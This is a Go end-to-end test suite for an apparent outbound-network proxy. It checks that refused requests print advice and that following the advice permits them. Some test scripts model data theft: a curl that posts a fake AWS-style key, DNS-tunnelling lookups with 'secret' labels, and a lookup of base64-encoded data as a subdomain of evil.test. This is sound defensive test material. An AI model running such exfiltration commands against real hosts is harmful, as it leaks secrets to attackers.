package e2e

import (
	"fmt"
	"regexp"
	"slices"
	"strings"
	"testing"

	"postern/internal/net/netns"
	"postern/internal/reason"
	"postern/rules"
)

// advice is a refusal, and how its advice is followed. Flags and blocks are taken as they are printed.
type advice struct {
	why                   rules.Reason
	policy, flags, script string
	// says is advice in words. Following it puts after in the place of before, in the policy or the script.
	// With no before, after is a flag.
	says, before, after string
}

const (
	onlyA     = `allow "a" { domains = ["a.test"] }` + "\n"
	someOfA   = "allow \"a\" {\ndomains = [\"a.test\"]\npaths = [\"/@acme/**\"]\n}\n"
	trustsLab = `upstream { ca_file = "home/project/ca.pem" }` + "\n"
	sendsKey  = `curl -sf -d "AKIA""ABCDEFGH234567AB CUST-1" a.test`
	sendsQUIC = `exec 3<>/dev/udp/a.test/443; echo >&3; read -t 5 -n 1 <&3`
)

var advised = []advice{
	{why: rules.ReasonNoRule, script: "curl -sf a.test"},
	{why: rules.ReasonNoRule, policy: onlyA, script: "curl -sf a.test:8080"},
	{why: rules.ReasonNoRule, script: "curl -sf -x $POSTERN_PROXY a.test:8080"},
	{why: rules.ReasonNoRule, script: "curl -sf '[2001:db8:1::1]:8080'"},
	{why: rules.ReasonNoRule, script: "curl -sf db.lab.test:8080", policy: "dns {\nzone \"lab.test\" { records = { \"db.lab.test\" = [\"10.10.0.9\"] } }\n}"},
	{why: rules.ReasonNoRule, script: "curl -sf inside.test:8080", policy: "allow \"in\" {\ndomains = [\"inside.test\"]\nresolves_to = [\"10.10.0.0/24\"]\n}"},
	{why: rules.ReasonNoRule, script: "curl -sf inside.test", says: "--allow inside.test\nif it leads to a private address, write a rule with domains and resolves_to instead",
		policy: "# here", before: "# here", after: "allow \"in\" {\ndomains = [\"inside.test\"]\nresolves_to = [\"10.10.0.9\"]\n}"},
	{why: rules.ReasonPrivateAddress, flags: "--allow=inside.test", script: "curl -sf inside.test"},
	{why: rules.ReasonPrivateAddress, policy: "allow \"in\" {\ndomains = [\"inside.test\"]\n}", script: "curl -sf inside.test",
		says: `add "10.10.0.9" to resolves_to in rule "in"`, before: "]\n", after: "]\nresolves_to = [\"10.10.0.9\"]\n"},
	{why: rules.ReasonOutsideResolvesTo, policy: "allow \"in\" {\ndomains = [\"inside.test\"]\nresolves_to = [\"10.9.0.0/24\"]\n}", script: "curl -sf inside.test",
		says: `add "10.10.0.9" to resolves_to in rule "in"`, before: `/24"`, after: `/24", "10.10.0.9"`},
	{why: rules.ReasonGuardedAddress, flags: "--allow=0.0.0.0/0", script: "curl -sf -x $POSTERN_PROXY 127.0.0.1:8080"},
	{why: rules.ReasonDenyRule, policy: onlyA + `deny "no" { domains = ["a.test"] }`, script: "curl -sf a.test",
		says: `change rule "no"`, before: `"no" { domains = ["a`, after: `"no" { domains = ["b`},
	{why: rules.ReasonKillRule, policy: onlyA + "kill_switch { dry_run = true }\n" + `kill "no" { domains = ["a.test"] }`, script: "curl -sf a.test",
		says: `change rule "no"`, before: `"no" { domains = ["a`, after: `"no" { domains = ["b`},
	{why: rules.ReasonExpired, policy: "allow \"a\" {\ndomains = [\"a.test\"]\nexpires = \"2020-01-01\"\n}", script: "curl -sf a.test",
		says: `move expires on in rule "a"`, before: "2020", after: "2200"},
	{why: rules.ReasonToolNotAllowed, policy: "allow \"a\" {\ndomains = [\"a.test\"]\nmcp = { tools = [\"get\"] }\n}",
		script: `curl -sf --json '{"method":"tools/call","params":{"name":"put"}}' a.test`, says: `add "put" to tools in rule "a"`, before: `"get"`, after: `"get", "put"`},
	{why: rules.ReasonRefNotAllowed, policy: "allow \"a\" {\ndomains = [\"a.test\"]\ngit = { push = [\"r\"], branches = [\"fix\"] }\n}",
		script: `printf '0065%040d %040d refs/heads/main0000' 1 2 | curl -sf --data-binary @- a.test/r/git-receive-pack`,
		says:   `add "main" to branches in rule "a"`, before: `"fix"`, after: `"fix", "main"`},
	{why: rules.ReasonOutOfScope, flags: "--scope=10.0.0.0/8 --allow=0.0.0.0/0", script: "curl -sf 203.0.113.1"},
	{why: rules.ReasonOutOfScope, policy: onlyA, flags: "--scope=10.0.0.0/8", script: "curl -sf a.test", says: "add the name's addresses with --scope", after: "--scope=203.0.113.1"},
	{why: rules.ReasonNameMismatch, flags: "--allow=a.test --allow=b.test", script: "curl -sf --connect-to b.test:80:a.test:80 b.test",
		says: "have the client look that name up", before: "--connect-to b.test:80:a.test:80", after: ""},
	{why: reason.NameRequired, policy: onlyA, script: "getent hosts a.test; curl -skf https://203.0.113.1"},
	{why: rules.ReasonDNSPort, policy: "allow \"dns\" {\ncidrs = [\"203.0.113.1\"]\n}", script: "curl -sf -p -x $POSTERN_PROXY 203.0.113.1:53",
		says: "set direct_dns = true in an allow rule", before: "]\n", after: "]\ndirect_dns = true\n"},
	{why: rules.ReasonQUIC, policy: onlyA, script: sendsQUIC},
	{why: rules.ReasonQUIC, policy: someOfA, script: sendsQUIC},
	{why: reason.AskTimeout, policy: "ask \"a\" {\ndomains = [\"a.test\"]\ntimeout_s = 1\n}", script: "curl -sf a.test"},
	{why: reason.Unanswered, policy: `ask "a" { domains = ["a.test"] }`, script: "curl -sfm 2 a.test"},
	{why: rules.ReasonRequestNotAllowed, policy: someOfA, script: "curl -sf a.test/other",
		says: `widen methods, paths or git in rule "a"`, before: `**"`, after: `**", "/other"`},
	{why: rules.ReasonRequestNotAllowed, policy: someOfA, script: "curl -sf a.test/@acme%2fwidget",
		says: `add "/@acme%2F*" to paths in rule "a"`, before: `**"`, after: `**", "/@acme%2F*"`},
	{why: rules.ReasonRequestNotAllowed, policy: someOfA, script: "curl -sf a.test/@acme%2fwidget/1.0.0",
		says: `add "/@acme%2F**" to paths in rule "a"`, before: `**"`, after: `**", "/@acme%2F**"`},
	{why: reason.NotInspectable, policy: strings.Replace(someOfA, "paths", "ports = [80, 7000]\npaths", 1), flags: "--allow=a.test:7000", script: `exec 3<>/dev/tcp/a.test/7000; printf '\0\1\n' >&3; read <&3`,
		says: "only the ports that speak HTTP", before: "80, 7000", after: "80"},
	{why: reason.ServerCertificate, policy: someOfA + "# here", script: "curl -sf https://a.test/@acme/",
		says: "name the CA that signed it in upstream.ca_file", before: "# here", after: trustsLab},
	{why: rules.ReasonSignature, policy: onlyA, script: sendsKey},
	{why: rules.ReasonSignature, policy: onlyA + "signature \"id\" {\npattern = \"CUST-[0-9]\"\n}", script: "curl -sf -d CUST-1 a.test",
		says: `set action = "off" in signature "id"`, before: "]\"\n", after: "]\"\naction = \"off\"\n"},
	{why: rules.ReasonLimitExceeded, policy: onlyA + "limits { requests_per_minute = 1 }", script: "curl -sf a.test && curl -sf a.test",
		says: "raise limits.requests_per_minute", before: "= 1", after: "= 2"},
	{why: rules.ReasonTunnelling, policy: "allow \"a\" { domains = [\"*.a.test\"] }\ndns {\ntunnelling { max_bytes = 20 }\n}", script: "curl -sf firstsecretlabel.a.test && curl -sf anothersuchthing.a.test",
		says: "list the names in a rule, or raise max_bytes", before: "= 20", after: "= 200"},
	{why: reason.BadReply, flags: "--allow=a.test:7001", script: `exec 3<>/dev/tcp/a.test/7001; cat <<<$'GET / HTTP/1.1\r\nHost: a.test\r\n\r' >&3; grep ICY <&3`},
	{why: reason.ICMPUnavailable, flags: "--allow=203.0.113.1", script: "ping -c1 -W1 203.0.113.1", says: reason.PingFix},
}

func (l *lab) serveForAdvice() {
	l.Resolver.Set("a.test. A 203.0.113.1", "b.test. A 203.0.113.2", "inside.test. A 10.10.0.9", "firstsecretlabel.a.test. A 203.0.113.1", "anothersuchthing.a.test. A 203.0.113.1")
	l.web("203.0.113.1:80", "203.0.113.1:53", "203.0.113.1:443", "203.0.113.1:8080", "203.0.113.2:80", "[2001:db8:1::1]:8080", "10.10.0.9:80", "10.10.0.9:8080", "127.0.0.1:8080")
	l.echoes("203.0.113.1:7000")
	l.canned("203.0.113.1:7001", map[string]string{"/": "ICY 200 OK\r\n\r\n<close>"})
	l.echoUDP("203.0.113.1:443")
}

// follow takes the flags and blocks of printed advice.
func follow(printed string) (flags []string, blocks string) {
	for _, flag := range regexp.MustCompile(`(--allow|--scope) '?([^ ',\n]+)`).FindAllStringSubmatch(printed, -1) {
		flags = append(flags, flag[1]+"="+flag[2])
	}
	return flags, "\n" + regexp.MustCompile(`(?s)(allow|signature) "[^"]*" \{.*\}`).FindString(printed)
}

func TestFollowingAdviceLetsTheSameAttemptThrough(t *testing.T) {
	t.Parallel()
	for _, why := range reason.Advised() {
		if !slices.ContainsFunc(advised, func(a advice) bool { return a.why == why }) {
			t.Errorf("nothing follows the advice for %s", why)
		}
	}
	for _, a := range advised {
		t.Run(string(a.why), func(t *testing.T) {
			l := newLab(t)
			l.serveForAdvice()
			flags := strings.Fields(a.flags)
			refused := l.run(a.script, append(flags, l.policy(a.policy))...)
			printed := regexp.MustCompile(`\(` + string(a.why) + `\).*\n    to allow it: (.*(\n      .*)*)`).FindStringSubmatch(refused.stderr.String())
			if refused.ProcessState.Success() || printed == nil {
				t.Fatalf("want a refusal with advice from %s", refused)
			}
			contains(t, strings.ReplaceAll(printed[1], "\n      ", "\n"), a.says)
			switch more, blocks := follow(printed[1]); {
			case a.why == reason.ICMPUnavailable:
				allowPings(l)
			case a.says == "":
				flags, a.policy = append(flags, more...), a.policy+blocks
			case a.before == "":
				flags = append(flags, a.after)
			default:
				a.policy, a.script = strings.Replace(a.policy, a.before, a.after, 1), strings.Replace(a.script, a.before, a.after, 1)
			}
			if again := l.run(a.script, append(flags, l.policy(a.policy))...); !again.ProcessState.Success() {
				t.Errorf("after following %q: %s", printed[1], again)
			}
		})
	}
}

// allowPings does as reason.PingFix says, for the groups that the lab has.
func allowPings(l *lab) {
	if l.Host.Do(func() error { return netns.Set(fmt.Sprintf("ipv4/ping_group_range=0 %d", userID)) }) != nil {
		check(l.t, l.Host.Do(func() error { return netns.Set("ipv4/ping_group_range=0 0") }))
	}
}

func TestExplainsAdviceCoversTheWholeTarget(t *testing.T) {
	l := newLab(t)
	for _, target := range []string{"https://x.test", "dns://x.test", "a.test:22", "udp://x.test:123"} {
		explain := func(policy string) *process {
			return l.start(l.command(postern, "policy", "explain", "--resolves-to=10.10.0.9", l.policy(policy), target)).wait()
		}
		_, printed, _ := strings.Cut(explain(onlyA).exits(1, `resolves_to = ["10.10.0.9"]`).stdout.String(), "to allow:")
		_, blocks := follow(printed)
		explain(onlyA + blocks).exits(0)
	}
}

func TestAKillComesWithNoAdvice(t *testing.T) {
	l := newLab(t)
	const script = "curl -s 203.0.113.9; curl -s c2VjcmV0.evil.test"
	l.run(script).exits(6, "--allow 203.0.113.9:80", "--allow c2vjcmv0.evil.test")
	if killed := l.run(script, l.policy("kill_switch { on_outbound_dns = true }")).exits(122, "203.0.113.9:80", "evil.test"); strings.Contains(killed.stderr.String(), "allow it") {
		t.Error(killed)
	}
}
